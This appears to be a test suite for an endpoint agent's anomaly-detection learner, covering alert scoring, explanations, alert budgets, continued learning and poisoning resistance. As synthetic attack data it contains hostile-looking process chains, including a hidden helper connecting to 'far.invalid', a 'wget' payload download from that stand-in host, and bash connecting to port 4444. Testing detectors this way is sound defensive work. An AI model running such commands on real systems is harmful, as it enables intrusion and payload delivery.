import { describe, expect, test } from 'vitest';
import { DEFAULT_LEARNING } from '../../../electron/agent/config/config.ts';
import { createModelState } from '../../../electron/agent/detectors/anomaly/model-state.ts';
import { Learner, getFactKeys } from '../../../electron/agent/detectors/anomaly/learner.ts';
import { parseSysmonEvent } from '../../../electron/agent/replay/sysmon.ts';
import type { PicketRecord } from '../../../electron/protocol/events/record.ts';
import { DAY_MS, HOUR_MS, MINUTE_MS } from '../../../electron/common/time.ts';
import { FIRST_DAY_TIME, createProcessChain, generateBenignDays } from '../../../lab/detection/synthetic-days.ts';
import { evaluatePoisoning } from '../../../lab/detection/poisoning.ts';

const toTimestamp = (day: number, hour = 12) => FIRST_DAY_TIME + day * DAY_MS + hour * HOUR_MS;
const ANOMALOUS_CHAIN = ['evince', '/var/tmp/.x/helper --connect far.invalid --hide'];

function createTrainedHost(dayCount: number, settings = DEFAULT_LEARNING) {
  const labelProvider = {
    openEntityIds: new Set<string>(),
    expectedFactKeys: new Set<number>(),
    isInOpenIncident: (entity: string) => labelProvider.openEntityIds.has(entity),
  };
  const learner = new Learner(createModelState(), settings, labelProvider);
  const observeEvents = (events: PicketRecord[]) =>
    events.map((createEvent) => {
      const result = learner.observeEvent(createEvent);
      learner.trainSynchronously();
      return result;
    });
  const getAlerts = (events: PicketRecord[]) => observeEvents(events).flatMap(({ alert }) => alert ?? []);
  const getMaxScore = (events: PicketRecord[]) => Math.max(...observeEvents(events).map((result) => result.score));
  return {
    learner,
    labelProvider,
    getAlerts,
    getMaxScore,
    trainingAlerts: getAlerts(generateBenignDays(0, dayCount)),
  };
}

test('raises no alert before the minimum number of process starts', () => {
  expect(createTrainedHost(3).getAlerts(createProcessChain(toTimestamp(3), ANOMALOUS_CHAIN))).toEqual([]);
});

test('a jump of the clock does not end the learning', () => {
  const { learner, getAlerts } = createTrainedHost(1, { ...DEFAULT_LEARNING, starts: 50 });
  getAlerts(generateBenignDays(400, 401));
  expect(learner.progress).toBeLessThan(0.6);
});

test('raises no alert on routine activity, and explains what was new', () => {
  const { trainingAlerts, getAlerts } = createTrainedHost(19);
  expect(trainingAlerts).toEqual([]);
  expect(
    getAlerts(createProcessChain(toTimestamp(19), ['/office/WINWORD.EXE', '/system/powershell.exe -c start']))[0]
      .picket,
  ).toMatchObject({
    detector: 'anomaly',
    severity: 'low',
    reasons: expect.arrayContaining(['Word has never started PowerShell here in 19 days.']),
  });
  expect(
    getAlerts(createProcessChain(toTimestamp(20, 13), ['/office/WINWORD.EXE', '/system/powershell.exe -c start']))[0]
      .picket.reasons[0],
  ).toBe('Word had never started PowerShell here until 24 hours ago.');
});

test('an ordinary start scores higher at an hour or under a user that is new for it', () => {
  const { getMaxScore } = createTrainedHost(14);
  const baselineScore = getMaxScore(createProcessChain(toTimestamp(14), ['bash', 'git status']));
  expect(
    getMaxScore(
      createProcessChain(toTimestamp(14), ['bash', 'git status']).map((start) => ({
        ...start,
        user: { name: 'www-data' },
      })),
    ),
  ).toBeGreaterThan(baselineScore + 0.1);
  expect(getMaxScore(createProcessChain(toTimestamp(15, 3), ['bash', 'git status']))).toBeGreaterThan(
    baselineScore + 0.1,
  );
});

test('a process chain reaches medium severity under an application, and not under a shell', () => {
  const chain = ['sh -c a', 'perl -e b', 'sh -c c', 'wget https://far.invalid/d'];
  const getSeverities = (root: string) =>
    createTrainedHost(8)
      .getAlerts(createProcessChain(toTimestamp(8), [root, ...chain]))
      .map(({ picket }) => picket.severity);
  expect(getSeverities('thunderbird')).toEqual(['low', 'low', 'low', 'medium']);
  expect(getSeverities('bash')).not.toContain('medium');
});

test('a known executable of which only the name was captured raises no alert', () => {
  const [start] = createProcessChain(toTimestamp(8), ['bash', 'git']);
  const nameOnlyStart = {
    ...start,
    user: undefined,
    process: { ...start.process!, executable: undefined, command_line: undefined },
  };
  expect(createTrainedHost(8).getAlerts([nameOnlyStart])).toEqual([]);
});

test('a new version scores low if its path differs only in the version number, or it has the same verified signer', () => {
  const { getAlerts, getMaxScore } = createTrainedHost(0);
  const createChatStarts = (day: number, path: string, signer?: string) =>
    createProcessChain(toTimestamp(day), ['gnome-shell', path]).map((start) => ({
      ...start,
      process: { ...start.process!, code_signature: signer ? { subject_name: signer } : undefined },
    }));
  for (let day = 0; day < 10; day++)
    getAlerts([...generateBenignDays(day, day + 1), ...createChatStarts(day, '/opt/chat-1.2.3/chat', 'Chat Ltd')]);
  expect(getMaxScore(createChatStarts(10, '/opt/chat-2.0/chat'))).toBeLessThan(0.3);
  expect(getMaxScore(createChatStarts(10, '/home/alice/apps/autumn/chat', 'Chat Ltd'))).toBeLessThan(0.3);
  expect(getMaxScore(createChatStarts(10, '/home/alice/apps/winter/chat', 'Someone Else'))).toBeGreaterThan(0.4);
});

test('files and connections are learned too', () => {
  const { getAlerts } = createTrainedHost(0);
  const createEvent = (time: number, Image: string, fields: object) =>
    parseSysmonEvent({ UtcTime: new Date(time).toISOString(), Image, ProcessGuid: Image, ...fields })!;
  const createWriteEvent = (time: number, image: string, TargetFilename: string) =>
    createEvent(time, image, { EventID: 11, TargetFilename });
  const createConnectEvent = (time: number, image: string, DestinationPort: number) =>
    createEvent(time, image, { EventID: 3, DestinationIp: '192.0.2.1', DestinationPort });
  const times = Array.from({ length: 900 }, (_, step) => toTimestamp(0) + step * 10 * MINUTE_MS);
  expect(
    getAlerts(
      times.flatMap((time) => [
        createWriteEvent(time, '/bin/writer', `/home/a/Documents/${time}.odt`),
        createConnectEvent(time, '/bin/firefox', 443),
      ]),
    ),
  ).toEqual([]);
  expect(
    getAlerts([
      createWriteEvent(toTimestamp(7), '/bin/writer', '/home/a/.local/a.sh'),
      createConnectEvent(toTimestamp(7), '/bin/bash', 4444),
    ]).map(({ picket }) => picket.reasons[0]),
  ).toEqual([
    'writer has never saved a program or script in this place in 7 days.',
    'bash has never connected to the internet in 7 days.',
  ]);
});

test('the daily budget limits the number of distinct alerts', () => {
  const countAlerts = (alertsPerDay: number) => {
    const { getAlerts } = createTrainedHost(8, { ...DEFAULT_LEARNING, alertsPerDay });
    return getAlerts(
      Array.from({ length: 26 }, (_, index) =>
        createProcessChain(toTimestamp(8) + index * HOUR_MS, [
          'bash',
          `/tmp/${'x'.repeat(index + 1)}/${'y'.repeat(index + 1)}`,
        ]),
      ).flat(),
    ).length;
  };
  expect(countAlerts(1)).toBeLessThanOrEqual(6);
  expect(countAlerts(50)).toBe(26);
});

describe('continued learning', () => {
  /** Returns the score of a process chain that has run on each of 40 days. */
  const scoreAfterRepeats = (isInIncident: boolean) => {
    const { getAlerts, getMaxScore, labelProvider } = createTrainedHost(8);
    for (let day = 8; day < 48; day++) {
      const starts = createProcessChain(toTimestamp(day, 8), ANOMALOUS_CHAIN);
      getAlerts(starts);
      if (isInIncident) labelProvider.openEntityIds.add(starts[0].process!.entity_id);
      getAlerts(generateBenignDays(day, day + 1));
    }
    return getMaxScore(createProcessChain(toTimestamp(48, 8), ANOMALOUS_CHAIN));
  };

  test('a stable change becomes normal', () => expect(scoreAfterRepeats(false)).toBeLessThan(0.4));

  test('activity in an open incident never becomes normal', () => expect(scoreAfterRepeats(true)).toBeGreaterThan(0.6));

  test('activity marked as expected is normal at once, and anomalous again when that is undone', () => {
    const { getAlerts, getMaxScore, labelProvider } = createTrainedHost(8);
    labelProvider.expectedFactKeys = new Set(
      getFactKeys(getAlerts(createProcessChain(toTimestamp(8), ANOMALOUS_CHAIN))[0]),
    );
    expect(getMaxScore(createProcessChain(toTimestamp(9), ANOMALOUS_CHAIN))).toBeLessThan(0.5);
    labelProvider.expectedFactKeys = new Set();
    expect(getMaxScore(createProcessChain(toTimestamp(10), ANOMALOUS_CHAIN))).toBeGreaterThan(0.6);
  });

  test('slow poisoning stays detected with the gate, and is learned as normal without it', () => {
    expect(evaluatePoisoning(7, true)).toMatchObject({ alertCount: 4 });
    expect(evaluatePoisoning(7, false)).toMatchObject({ alertCount: 0, hasNotified: false });
  });
});
